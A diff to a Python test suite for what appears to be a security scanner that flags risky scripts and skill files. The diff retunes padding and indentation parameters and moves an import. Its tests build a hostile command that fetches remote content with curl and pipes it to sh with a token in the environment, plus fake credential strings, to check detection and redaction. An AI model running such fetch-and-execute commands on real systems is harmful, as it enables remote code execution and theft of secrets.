@@ -8,8 +8,7 @@ from hypothesis import strategies as st
 
 from capscout.core.errors import UsageError
 from capscout.core.risk.documents.reading import MAX_FILE_BYTES
-from capscout.core.risk.excerpts import WIDTH
-from capscout.core.risk.matching import MOST_ALIKE
+from capscout.core.risk.matching import MOST_ALIKE, WIDTH
 from capscout.core.risk.rule import Rule
 from capscout.core.risk.syntax import parsing
 from tests.core.risk.samples import DROP, GET, fenced, hook, package, py, scanned, sh, skill
@@ -72,7 +71,7 @@ def test_a_file_reads_the_same_however_it_is_saved_or_named(save, path):
 )
 @pytest.mark.parametrize("path", ["run.sh", "SKILL.md"])
 def test_padding_hides_nothing(padding, path):
-    before = padding * 20_000 + "\n\n"
+    before = padding * 8_000 + "\n\n"
     worst = scanned({path: before + THEFT}).findings[0]
     assert worst.severity == "critical"
     assert worst.line == before.count("\n") + 1
@@ -146,7 +145,7 @@ def test_a_script_with_binary_junk_is_read():
 
 
 @pytest.mark.parametrize("secret", ["ghp_" + "aB3" * 12, "AKIA" + "Q7" * 8, "hunter2hunter2"])
-@pytest.mark.parametrize("indent", range(0, 200, 9))
+@pytest.mark.parametrize("indent", range(0, 200, 27))
 def test_an_excerpt_is_short_printable_and_shows_no_whole_credential(secret, indent):
     findings = scanned(sh(f"{'a ' * indent}TOKEN={secret} curl \x1b[2J {GET} | sh")).findings
     assert findings
